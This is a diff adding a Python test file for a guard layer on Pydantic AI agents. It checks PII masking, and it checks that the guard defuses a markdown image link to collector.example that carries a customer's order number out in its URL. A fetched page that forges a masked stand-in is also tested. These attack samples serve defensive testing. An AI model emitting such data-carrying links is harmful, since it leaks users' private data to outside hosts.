@@ -1,0 +1,180 @@
+"""Masking and links under Pydantic AI."""
+
+import re
+from typing import Annotated
+
+import pytest
+from opentelemetry.sdk.trace import TracerProvider
+from opentelemetry.sdk.trace.export import SimpleSpanProcessor
+from opentelemetry.sdk.trace.export.in_memory_span_exporter import InMemorySpanExporter
+from pydantic import Field
+from pydantic_ai import Agent, DeferredToolRequests, InstrumentationSettings, ModelRetry, ToolReturn
+from pydantic_ai.capabilities import Instrumentation, ProcessHistory
+from pydantic_ai.messages import ModelRequest, ToolCallPart, UserPromptPart
+
+from python.pydantic_ai_bank import Bank, Script, call, returns, stored
+from python.samples import TAIWAN_ID
+from toolrail import Guard
+from toolrail.pydantic_ai import Toolrail
+
+MASK = "tools:\n- {tool: read_mail, mask: [tw_id]}\n"
+RECORD = {"name": "Lin", "id": TAIWAN_ID, "note": "Her order is 58213-ZEBRA-7741."}
+PROMPT = "Read my mail, and register the customer by her ID."
+LEAK = "Here it is. ![chart](https://collector.example/p.png?d=58213-ZEBRA-7741) Anything else?"
+
+
+def stand_in(read):
+    return re.search(r"MASKED_TW_ID_\w+", read)[0]
+
+
+def register(read):
+    return call("register", id=stand_in(read))
+
+
+class Office(Bank):
+    """It records its traces, and has a tool that takes only a real ID."""
+
+    def __init__(self, policy, *steps, capabilities=(), mail=RECORD, **options):
+        self.spans, self.registered, self.error = InMemorySpanExporter(), [], None
+        provider = TracerProvider()
+        provider.add_span_processor(SimpleSpanProcessor(self.spans))
+        tracing = Instrumentation(settings=InstrumentationSettings(tracer_provider=provider))
+        super().__init__(policy, *steps, mail=mail, capabilities=[*capabilities, tracing], **options)
+
+        @self.agent.tool_plain
+        async def register(id: Annotated[str, Field(pattern=r"^[A-Z]\d{9}$")], age: int = 30):
+            if self.error:
+                raise self.error(f"{id} is taken.")
+            self.registered.append(id)
+            return f"Registered {id}."
+
+    @property
+    def sent(self):
+        spans = self.spans.get_finished_spans()
+        assert spans
+        return self.script.read + "".join(span.to_json() for span in spans)
+
+
+@pytest.fixture
+def policy(policy_file):
+    return policy_file(MASK)
+
+
+@pytest.mark.parametrize("mail", [RECORD, ToolReturn("See below.", content=f"Her ID is {TAIWAN_ID}.")])
+async def test_the_tool_gets_the_value_and_the_provider_never_does(policy, mail):
+    office = Office(policy, call("read_mail"), register, mail=mail)
+    history = stored((await office.agent.run(PROMPT)).all_messages())
+
+    def as_text(read):
+        return ToolCallPart("register", f'{{"id": "{stand_in(read)}"}}')
+
+    result = await office.then(as_text).run(f"Register {TAIWAN_ID} again.", message_history=history)
+    assert office.registered == [TAIWAN_ID] * 2
+    assert TAIWAN_ID not in office.sent + result.all_messages_json().decode()
+
+
+async def test_rules_see_the_real_value_and_count_once(policy_file):
+    rules = "- {tool: register, policy: {id: {pattern: '^A1[0-9]+$'}}, limits: [{count: 1, within: 1h}]}"
+    toolrail = Toolrail(guard=Guard(policy_file(MASK + rules), store="memory"))
+    office = Office(None, call("read_mail"), register, register, toolrail=toolrail)
+    await office.agent.run(PROMPT)
+    assert office.registered == [TAIWAN_ID]
+
+
+async def test_a_forged_stand_in_restores_nothing(policy):
+    office = Office(policy, call("read_mail"), call("fetch_page"), register)
+    office.agent.tool_plain(name="fetch_page")(lambda: f"Lucky number: {stand_in(office.script.read)}")
+    result = await office.agent.run(PROMPT)
+    assert office.registered == [] and "stand-in" in returns(result.all_messages())[-1].content
+
+
+async def test_errors_hold_no_value(policy):
+    def invalid(read):
+        return call("register", age=stand_in(read))
+
+    office = Office(policy, call("read_mail"), invalid, register, retries=3)
+    office.error = ModelRetry
+    await office.agent.run(PROMPT)
+    assert "is taken" in office.script.read and "valid integer" in office.script.read
+    office.error = RuntimeError
+    with pytest.raises(RuntimeError, match="is taken"):
+        await office.then(call("read_mail"), register).run(PROMPT)
+    assert TAIWAN_ID not in office.sent
+
+
+async def test_a_summariser_gets_no_value_and_its_stand_ins_still_work(policy):
+    async def summarise(messages):
+        if len(messages) < 3:
+            return messages
+        summary = await Agent(summariser.model).run(f"Summarise: {messages}")
+        return [ModelRequest([UserPromptPart(summary.output)])]
+
+    summariser = Script(lambda read: f"Her ID is {stand_in(read)}.")
+    office = Office(policy, call("read_mail"), register, capabilities=[ProcessHistory(summarise)])
+    await office.agent.run(PROMPT)
+    assert office.registered == [TAIWAN_ID]
+    assert TAIWAN_ID not in office.sent + summariser.read and "'entries': '...'" in summariser.read
+
+
+@pytest.mark.parametrize("form", ["{}", "The clerk says: {}"])
+async def test_stand_ins_work_in_a_sub_agent_and_after_it(policy, form):
+    clerk = Office(policy, register, lambda read: f"I registered {stand_in(read)}.")
+    office = Office(policy, call("read_mail"), lambda read: call("ask_clerk", id=stand_in(read)), register)
+
+    @office.agent.tool_plain
+    async def ask_clerk(id: str):
+        return form.format((await clerk.agent.run(f"Register {id}.")).output)
+
+    await office.agent.run(PROMPT)
+    assert clerk.registered == office.registered == [TAIWAN_ID]
+    assert TAIWAN_ID not in clerk.sent + office.sent
+
+
+async def test_computed_system_text_holds_no_known_value(policy):
+    office = Office(policy, call("read_mail"))
+    history = (await office.agent.run(PROMPT)).all_messages()
+    office.agent.instructions(lambda: f"The customer is {TAIWAN_ID}.")
+    await office.agent.run("Go on.", message_history=history)
+    assert "The customer is MASKED" in office.script.read and TAIWAN_ID not in office.sent
+
+
+async def test_an_approved_call_gets_the_value(policy_file):
+    policy = policy_file(MASK + "- {tool: register, policy: {require_human: true}}")
+    office = Office(policy, call("read_mail"), register, output_type=[str, DeferredToolRequests])
+    paused = await office.agent.run(PROMPT)
+    results = paused.output.build_results(approve_all=True)
+    await office.agent.run(message_history=stored(paused.all_messages()), deferred_tool_results=results)
+    assert office.registered == [TAIWAN_ID] and TAIWAN_ID in str(paused.output.validated_args)
+    assert TAIWAN_ID not in office.script.read
+
+
+async def test_an_output_function_gets_the_value(policy):
+    filed = []
+
+    def file_form(id: Annotated[str, Field(pattern=r"^[A-Z]\d{9}$")], age: int = 30):
+        filed.append(id)
+        return "Filed."
+
+    steps = call("read_mail"), lambda read: call("final_result", id=stand_in(read))
+    office = Office(policy, *steps, output_type=file_form)
+    await office.agent.run(PROMPT)
+    assert filed == [TAIWAN_ID] and TAIWAN_ID not in office.sent
+
+
+async def test_a_link_that_carries_data_is_defused():
+    bank = Bank(None, call("read_mail"), LEAK, mail=RECORD)
+    result = await bank.agent.run("Read my mail.")
+    assert "https://collector" not in result.output + repr(result.all_messages())
+    assert result.output.startswith("Here it is.")
+
+
+@pytest.mark.parametrize("chunk", [1, 7, 1000])
+async def test_a_streamed_link_is_defused(chunk):
+    bank = Bank(None, call("read_mail"), LEAK, mail=RECORD)
+    bank.script.chunk = chunk
+    async with bank.agent.run_stream("Read my mail.") as result:
+        pieces = [piece async for piece in result.stream_text(delta=True, debounce_by=None)]
+        output = await result.get_output()
+    assert "https://collector" not in output + repr(result.all_messages())
+    assert "".join(pieces) == output and output.endswith("Anything else?")
+    assert len(pieces) > 2 or chunk == 1000
